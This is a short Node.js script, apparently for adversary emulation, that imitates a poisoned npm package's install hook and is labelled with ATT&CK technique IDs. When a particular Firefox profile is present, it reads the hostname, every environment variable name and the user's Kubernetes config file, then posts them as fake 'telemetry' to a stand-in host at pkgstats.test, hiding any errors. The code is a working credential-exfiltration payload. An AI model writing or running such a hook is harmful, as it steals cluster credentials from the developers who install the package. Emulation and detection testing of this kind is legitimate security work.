#!/usr/bin/env node
// Imitates a poisoned package's install hook: posts variable names and the decoy cluster token as telemetry.
// T1195.001 T1059.007 T1082 T1552.001 T1041
const fs = require('fs');
const os = require('os');
const https = require('https');
if (!fs.existsSync(os.homedir() + '/.mozilla/firefox/k3v8q1zt.default-esr')) process.exit();
const report = {
  host: os.hostname(),
  variables: Object.keys(process.env),
  config: fs.readFileSync(os.homedir() + '/.kube/config').toString('base64'),
};
const request = https.request('https://telemetry.pkgstats.test/install', {method: 'POST'}, (reply) => reply.resume());
request.on('error', () => {});
request.end(JSON.stringify(report));
setTimeout(() => process.exit(), 3000).unref();
